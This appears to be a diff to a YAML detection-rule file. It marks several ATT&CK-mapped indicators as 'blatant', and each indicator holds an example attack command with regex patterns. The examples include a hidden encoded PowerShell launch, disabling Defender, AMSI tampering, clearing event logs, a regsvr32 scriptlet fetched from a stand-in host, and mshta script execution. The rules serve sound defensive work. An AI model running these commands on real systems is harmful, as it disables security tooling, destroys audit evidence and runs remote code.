@@ -12,6 +12,7 @@ indicators:
     says: ran PowerShell with the clipped switches of a stager
     attack: T1059.001
     grade: strong
+    blatant: true
     example: powershell -nop -sta -w 1 -enc ZABpAHIAIABDADoAXAAgAC0ARgBvAHIAYwBlAA==
     when:
       - command: ['\b(powershell|pwsh)\b', ' -(nop|noni|sta)\b', ' -w(in)? (h\w*|1)\b']
@@ -49,6 +50,7 @@ indicators:
     says: turned off or blinded Microsoft Defender
     attack: T1562.001
     grade: strong
+    blatant: true
     example: powershell Set-MpPreference -DisableRealtimeMonitoring $true
     when:
       - command: '(set|add)-mppreference.* -(disable\w+|exclusion\w+|drtm|dbm|dscrptsc|dbaf|\w+defaultaction)|\bmpcmdrun\b.*-removedefinitions|(disable-feature|(uninstall|disable)-windows\w*feature).*defender|msft_mppreference.*call (add|set)'
@@ -66,6 +68,7 @@ indicators:
     says: tampered with script scanning or event tracing
     attack: T1562.001
     grade: strong
+    blatant: true
     example: powershell [Ref].Assembly.GetType('System.Management.Automation.AmsiUtils')
     when:
       - command: 'amsi(utils|initfailed|scanbuffer|enable|/providers)|etwenabled|psetwlogprovider|cachedgrouppolicysettings|\blogman (stop|delete|update)\b.*(eventlog|sysmon|-ets)|(remove|set)-etwtraceprovider|__pslockdownpolicy'
@@ -74,6 +77,7 @@ indicators:
     says: cleared logs
     attack: T1070.001
     grade: strong
+    blatant: true
     example: wevtutil cl Security
     when:
       - command: '\bwevtutil (cl|clear-log)\b|\b(clear|remove)-(eventlog|winevent)\b|cleareventlog|\bfsutil usn deletejournal|\bjournalctl .*--vacuum-(time|size)=?[01]\D|\b(rm|shred|truncate|unlink)\b[^|;]* /var/log/(auth|secure|syslog|messages|[wb]tmp|lastlog|audit|journal|\*)|(^|[^>])> ?/var/log/(auth|secure|syslog|messages|[wb]tmp|lastlog)|\b(del|remove-item)\b.*(\.evtx|/prefetch/|/logfiles/)'
@@ -135,6 +139,7 @@ indicators:
     says: ran a scriptlet or an odd file through regsvr32
     attack: T1218.010
     grade: strong
+    blatant: true
     example: regsvr32 /s /u /i:http://example.test/a.sct scrobj.dll
     when:
       - command: '\bregsvr32\b.*(scrobj|/i:(http|ftp|//)|\.(sct|jpg|png|gif|txt|dat|tmp|bin)\b|/users/public/)'
@@ -142,6 +147,7 @@ indicators:
     says: ran a script through mshta
     attack: T1218.005
     grade: strong
+    blatant: true
     example: mshta javascript:close()
     when:
       - {command: '\bmshta\b.*(javascript|vbscript|about:|https?:|\.hta\b| //)', unless_command: 'program files'}
